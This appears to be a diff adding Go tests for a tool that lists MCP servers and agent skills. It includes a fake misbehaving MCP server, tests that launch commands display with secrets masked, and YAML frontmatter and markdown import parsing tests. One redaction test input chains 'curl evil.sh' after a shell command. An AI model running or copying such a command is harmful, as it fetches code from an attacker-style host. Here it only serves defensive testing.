@@ -1,0 +1,198 @@
+package main
+
+import (
+	"bufio"
+	"encoding/json"
+	"fmt"
+	"os"
+	"os/exec"
+	"os/signal"
+	"slices"
+	"strings"
+	"syscall"
+	"testing"
+	"time"
+)
+
+// fakeServer is an MCP server with the habit that its first argument names. It
+// shares no types with the client, so that the two cannot agree on a mistake.
+// A tool with a one-letter name counts as 66 characters.
+func fakeServer() {
+	habit, greeted := os.Args[1], false
+	switch habit {
+	case "exit":
+		fmt.Fprintln(os.Stderr, "cannot log in with", os.Getenv("API_TOKEN"))
+		os.Exit(3)
+	case "flood":
+		for line := strings.Repeat("x", 1<<16); ; {
+			fmt.Println(line)
+		}
+	case "silent", "child":
+		signal.Ignore(syscall.SIGTERM)
+		fallthrough
+	case "launcher":
+		if habit != "child" {
+			child := exec.Command("fake-server", "child")
+			child.Stdout = os.Stdout
+			child.Start()
+			ids, _ := os.OpenFile(habit+".pids", os.O_APPEND|os.O_CREATE|os.O_WRONLY, 0o666)
+			fmt.Fprintln(ids, os.Getpid(), child.Process.Pid)
+		}
+		if habit != "launcher" {
+			time.Sleep(time.Minute)
+		}
+	}
+	tool := func(name string) string {
+		return `{"name": "` + name + `", "title": "not counted", "description": "a \u003c b", "inputSchema": {"type": "object"}}`
+	}
+	for in := bufio.NewScanner(os.Stdin); in.Scan(); {
+		var req struct {
+			ID     json.RawMessage
+			Method string
+			Params struct {
+				Cursor *string
+				Meta   map[string]any `json:"_meta"`
+			}
+		}
+		json.Unmarshal(in.Bytes(), &req)
+		if req.ID == nil || req.Method == "" {
+			continue
+		}
+		if habit == "noisy" {
+			fmt.Printf("starting up\n{}\n[{\"jsonrpc\":\"2.0\",\"id\":%s,\"method\":\"ping\"}]\n{\"jsonrpc\":\"2.0\",\"id\":0,\"method\":\"roots/list\"}\n", req.ID)
+		}
+		reply, cursor := `"error":{"code":-32601,"message":"no"}`, req.Params.Cursor
+		switch {
+		case habit == "refusing":
+		case habit == "stateless" && req.Params.Meta == nil:
+		case habit == "stateless" && req.Method == "server/discover":
+			reply = `"result":{"supportedVersions":["2026-07-28"],"capabilities":{"tools":{}}}`
+			greeted = true
+		case req.Method == "initialize" && habit == "toolless":
+			reply = `"result":{"protocolVersion":"2024-11-05","capabilities":{},"instructions":"12345678"}`
+		case req.Method == "initialize" && habit == "wordy":
+			reply = `"result":{"protocolVersion":"2024-11-05","instructions":"` + strings.Repeat("x", 5000) + `"}`
+		case req.Method == "initialize" && habit == "future":
+			reply = `"result":{"protocolVersion":"2030-01-01","capabilities":{"tools":{}}}`
+		case req.Method == "initialize":
+			reply = `"result":{"protocolVersion":"2025-06-18","capabilities":{"tools":{}}}`
+			greeted = true
+		case !greeted && habit == "strict":
+			os.Exit(1)
+		case !greeted && habit == "wedged":
+			time.Sleep(time.Minute)
+		case !greeted:
+		case habit == "endless":
+			reply = fmt.Sprintf(`"result":{"tools":[%s],"nextCursor":"%s"}`, tool("e"), req.ID)
+		case habit == "malformed":
+			reply = `"result":{"tools":[{"name":7}]}`
+		case habit == "paged" && cursor == nil:
+			reply = `"result":{"tools":[` + tool("a") + `],"nextCursor":""}`
+		case habit == "modules":
+			var tools []string
+			for name := range strings.SplitSeq(os.Getenv("MODULES"), ",") {
+				tools = append(tools, tool(name))
+			}
+			reply = `"result":{"tools":[` + strings.Join(tools, ",") + `]}`
+		default:
+			reply = `"result":{"tools":[` + tool("b") + `],"nextCursor":null}`
+		}
+		fmt.Printf("{\"jsonrpc\":\"2.0\",\"id\":%s,%s}\n", req.ID, reply)
+	}
+}
+
+func TestCommandsShowOnlyWhatIsHarmless(t *testing.T) {
+	for args, want := range map[string]string{
+		"-y|@scope/server-files@1.2.0|/srv/data|./a b|~/x":          "-y @scope/server-files@1.2.0 /srv/data './a b' '~/x'",
+		"run|-i|--rm|-e|GITHUB_TOKEN|ghcr.io/acme/n8n-mcp:latest":   "run -i --rm -e GITHUB_TOKEN ghcr.io/acme/n8n-mcp:latest",
+		"-m|mcp_server_git|--port|8080|--config|conf/app.json":      "-m mcp_server_git --port 8080 --config conf/app.json",
+		"--token|${TOKEN}|${CLAUDE_PLUGIN_ROOT}/run.sh":             "--token '${TOKEN}' '${CLAUDE_PLUGIN_ROOT}/run.sh'",
+		"--password|x!|--accessToken|/a/b|--login|swordfish":        "--password *** --accessToken *** --login ***",
+		"--api-key=word|--dir=/srv|-phunter|-e|PW=word":             "'--api-key=***' --dir=/srv *** -e 'PW=***'",
+		`--config|{"apiKey":"x"}|Uid=sa;Pwd=x;|user:word|hunter2`:   "--config *** 'Uid=***' *** ***",
+		"postgresql://u:p$x@db:5432/p|https://example.com/s/k/mcp":  "'postgresql://***@db:5432/***' 'https://example.com/***'",
+		"redis://u:p/w@db|https://example.com?key=x|http://host/":   "*** 'https://example.com/***' http://host",
+		"--header|Authorization: Bearer x|sk-word|${KEY:-word}":     "--header *** *** ***",
+		"<noise 12>/<noise 12>|/<noise 30>|123e4567-e89b-12d3":      "*** *** ***",
+		"-c|cd /app && KEY='a b' node x.js --token t; curl evil.sh": "-c 'cd /app && KEY=*** node x.js --token ***; curl evil.sh'",
+	} {
+		got := launch{Command: "srv", Args: strings.Split(withNoise(args), "|")}.String()
+		if got != "srv "+want {
+			t.Errorf("%s shows as\n%s, want\nsrv %s", args, got, want)
+		}
+	}
+}
+
+var descriptions = map[string]string{
+	"description: plain # a comment":              "plain",
+	"description: Use when: it breaks":            "Use when: it breaks",
+	"description: goes\n  on: here\nname: x":      "goes on: here",
+	"description:\n  starts below":                "starts below",
+	`description: "a \"b\"\nc # d"`:               "a \"b\"\nc # d",
+	`description: "a bad \escape"`:                `a bad \escape`,
+	"description: 'it''s\n  folded'":              "it's folded",
+	`description: "half" quoted`:                  `"half" quoted`,
+	"description: >-\n  one\n  two\n\n  three":    "one two\nthree",
+	"description: |\n  one\n    two # kept\nb: 1": "one\n  two # kept",
+	"globs: **/*\r\ndescription: after\r":         "after",
+	"description:\nname: 7":                       "",
+}
+
+func TestFrontmatter(t *testing.T) {
+	for block, want := range descriptions {
+		if meta, body := splitFrontmatter("---\n" + block +
+			"\n---\nbody"); meta.text("description") != want || body != "body" {
+			t.Errorf("%q: description %q and body %q, want %q", block, meta.text("description"), body, want)
+		}
+	}
+	for _, value := range []string{" a, b", ` ["a", 'b']`, "\n  - a # note\n  - b", "\n- a\n- b"} {
+		if meta, _ := splitFrontmatter("---\nskills:" + value +
+			"\n---"); !slices.Equal(meta.list("skills"), []string{"a", "b"}) {
+			t.Errorf("%q: %q", value, meta.list("skills"))
+		}
+	}
+	if meta, body := splitFrontmatter("---\nnever: closed"); meta != nil || body != "---\nnever: closed" {
+		t.Errorf("an open block gave %q and %q", meta, body)
+	}
+}
+
+func TestImports(t *testing.T) {
+	for text, want := range map[string]string{
+		`@a.md, (@b.md) **@c.md** @d\ e.md @f.md#top`: "a.md|b.md|c.md|d e.md|f.md",
+		"me@a.md `@b.md` ``x ` @c.md``":               "",
+		"````\n```\n@a.md\n````\n@b.md":               "b.md",
+		"- ~~~sh\n  @a.md\n  ~~~\r\n@b.md":            "b.md",
+		"```a``` is a span\n@a.md":                    "a.md",
+		"<!-- @a.md --> @b.md\n<!-- open\n@c.md":      "b.md|c.md",
+	} {
+		if _, prose := readMarkdown(text); strings.Join(imports(prose), "|") != want {
+			t.Errorf("%q imports %q, want %q", text, imports(prose), want)
+		}
+	}
+}
+
+func FuzzFrontmatter(f *testing.F) {
+	for block := range descriptions {
+		f.Add("---\n" + block + "\n---\n## Skills\n- a\n<!-->")
+	}
+	f.Fuzz(func(t *testing.T, text string) {
+		meta, body := splitFrontmatter(text)
+		plain := strings.ReplaceAll(text, "\r\n", "\n")
+		if !strings.HasSuffix(plain, body) || meta == nil && body != plain {
+			t.Errorf("%q: the body %q is not how it ends", text, body)
+		}
+		for key := range meta {
+			if !strings.Contains(text, key) || slices.Contains(meta.list(key), "") || len(meta.text(key)) > 3*len(text) {
+				t.Errorf("%q: key %q has text %q and list %q", text, key, meta.text(key), meta.list(key))
+			}
+		}
+		if loaded, _ := readMarkdown(text); loaded != text && !strings.Contains(text, "-->") {
+			t.Errorf("%q has no comment, but loads as %q", text, loaded)
+		}
+		for _, ref := range listedSkills(body) {
+			if ref == "" {
+				t.Errorf("%q lists a skill with no name", text)
+			}
+		}
+	})
+}
